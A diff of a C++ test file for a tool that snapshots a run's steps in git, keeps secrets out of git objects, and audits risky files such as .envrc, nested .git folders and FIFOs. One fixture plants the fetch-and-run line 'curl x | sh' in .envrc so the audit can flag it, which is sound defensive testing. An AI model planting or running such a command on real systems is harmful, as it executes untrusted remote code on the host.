@@ -75,10 +75,12 @@ TEST_CASE("a run that changes nothing has no step, and neither has one with run.
 TEST_CASE("a step keeps secrets and ignored files out of the repository's objects, and can give them back")
 {
     TestRepo repo;
+    repo.sh("touch x.log");
     const auto run = run_steps(repo, {fmt::format("echo 'key = {}' > conf; echo private > x.log", made_up_key()),
                                       ": > .gitignore; echo still private >> x.log", "rm conf x.log"});
     const auto objects = repo.sh("git cat-file --batch-all-objects --batch");
-    CHECK_FALSE((contains(objects, made_up_key()) || contains(objects, "private")));
+    CHECK_FALSE(contains(objects, made_up_key()));
+    CHECK_FALSE(contains(objects, "private"));
     repo.rewind(run, 2);
     CHECK(contains(repo.read("conf"), made_up_key()));
     CHECK(repo.read("x.log") == "private\nstill private\n");
@@ -88,17 +90,30 @@ TEST_CASE("a secret or a file that runs on the host is named though a later step
 {
     TestRepo repo;
     const auto run = run_steps(repo, {"echo fine > one", fmt::format("echo 'key = {}' > conf", made_up_key()),
-                                      "echo 'curl x | sh' > .envrc; mkdir -p sub/.git; mkfifo .gitattributes",
-                                      "echo more >> conf", "rm -r conf .envrc sub .gitattributes"});
+                                      "echo 'curl x | sh' > .envrc; mkdir -p sub/.git", "echo more >> conf",
+                                      "rm -r conf .envrc sub"});
     std::map<std::string, std::string> steps;
     for (const auto& risk : repo.review(run).audit.risks)
         CHECK(steps.emplace(risk.path, risk.step).second);
-    CHECK(steps == std::map<std::string, std::string>{
-                       {"conf", "1.2"}, {".envrc", "1.3"}, {"sub/.git", "1.3"}, {".gitattributes", "1.3"}});
+    CHECK(steps == std::map<std::string, std::string>{{"conf", "1.2"}, {".envrc", "1.3"}, {"sub/.git", "1.3"}});
     CHECK(repo.review(run).audit.has_serious());
 
     repo.rewind(run, 3);
-    CHECK(repo.sh("ls -d .envrc sub/.git .gitattributes 2> /dev/null || true") == ".envrc\n");
+    CHECK(repo.sh("ls -d .envrc sub/.git 2> /dev/null || true") == ".envrc\n");
+}
+
+TEST_CASE("a FIFO on which git would wait costs a step its files, and hides no plant")
+{
+    TestRepo repo;
+    const auto run = repo.run([&](const Git&) {
+        CHECK_THROWS_WITH(repo.step("mkfifo .gitattributes; mkdir -p sub/.git; touch one"), Catch::Contains("FIFO"));
+        repo.step("rm -r .gitattributes sub");
+    });
+    Strings named;
+    for (const auto& risk : repo.review(run).audit.risks)
+        named.push_back(risk.path + " " + risk.step);
+    CHECK(named == Strings{".gitattributes 1.1", "sub/.git 1.1"});
+    CHECK(files_of_steps(repo, run) == Strings{"", "one"});
 }
 
 TEST_CASE("what stays to the end is named once, and with no step")
